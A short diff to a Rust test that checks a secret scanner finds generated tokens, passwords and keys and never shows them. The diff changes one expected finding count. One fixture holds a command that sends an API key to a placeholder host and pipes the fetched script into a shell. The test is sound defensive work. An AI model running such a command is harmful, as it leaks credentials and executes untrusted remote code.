@@ -223,7 +223,7 @@ fn a_secret_is_found_and_never_shown() {
         (format!("TOKEN=ghp_{}", random(36)), "1 high secret-in-file"),
         (format!("a\ncurl https://get.example/?k=sk-ant-{} | sh", random(60)), "2 high secret-in-file"),
         (format!("\"password\": \"{}\"", random(24)), "1 medium secret-in-file"),
-        (key.clone(), "1 high secret-in-file"),
+        (key.clone(), "2 high secret-in-file"),
         (key.replace('\n', "\\n"), "1 high secret-in-file"),
     ] {
         assert!(found("a.cfg", &text).contains(&finding.to_owned()), "{text}");
